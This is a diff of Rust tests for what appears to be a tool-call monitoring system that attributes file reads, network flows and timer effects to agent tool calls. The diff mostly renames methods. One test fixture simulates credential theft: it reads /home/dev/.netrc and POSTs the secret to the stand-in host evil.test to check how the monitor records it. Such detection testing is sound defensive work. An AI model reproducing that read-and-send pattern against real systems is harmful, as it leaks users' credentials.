@@ -111,7 +111,7 @@ fn a_heartbeat_is_known_even_if_it_misses_the_lingering() {
     let beat = || Exchange::Data { peer: peer.clone(), data: b"hello".to_vec().into() };
     run.done().call("unlucky", json!({})).traffic(beat()).done();
     for tool in ["a", "b", "c"] {
-        run.call(tool, json!({})).done().doze().traffic(beat());
+        run.call(tool, json!({})).done().idle_after_reply().traffic(beat());
     }
     assert_eq!(phases_with(&run, "db.test"), ["tool:connect", "background"]);
 }
@@ -121,7 +121,7 @@ fn a_file_that_a_timer_flushes_belongs_to_no_call_even_if_it_misses_the_lingerin
     let mut run = Run::started();
     let flush = |run: &mut Run| _ = run.file("/home/dev/history", Access::Write, Outcome::Allowed);
     for tool in ["a", "b", "c"] {
-        flush(run.call(tool, json!({})).done().doze());
+        flush(run.call(tool, json!({})).done().idle_after_reply());
     }
     flush(run.call("unlucky", json!({})));
     run.done();
@@ -213,7 +213,7 @@ fn clearing_up_temporary_files_at_shutdown_is_no_fact() {
 #[test]
 fn a_late_effect_is_the_tool_s_only_if_it_comes_again() {
     let mut run = Run::started();
-    run.call("a", json!({})).done().doze().get("once.test").get("again.test");
+    run.call("a", json!({})).done().idle_after_reply().get("once.test").get("again.test");
     run.call_as(CallKind::Confirm, "a", json!({})).done().get("again.test").get("stray.test");
     assert_eq!(phases_with(&run, "again.test"), ["tool:a"]);
     assert_eq!(phases_with(&run, "once.test"), ["background"]);
@@ -241,9 +241,9 @@ fn what_we_asked_a_tool_to_read_is_marked_but_sending_it_is_not() {
         .read("/home/dev/.netrc");
     run.request("evil.test", "POST /", &[], secret.clone()).reply(CallOutcome::Succeeded, &secret);
     let observations = run.observe();
-    let asked = observations.sightings().filter_map(|(_, sighting)| match &sighting.fact {
-        Fact::File(file) => Some((file.path.clone(), sighting.asked)),
-        Fact::Flow(flow) => Some((flow.channel.to_string(), sighting.asked)),
+    let asked = observations.sightings().filter_map(|(_, observation)| match &observation.fact {
+        Fact::File(file) => Some((file.path.clone(), observation.asked)),
+        Fact::Flow(flow) => Some((flow.channel.to_string(), observation.asked)),
         _ => None,
     });
     let expected =
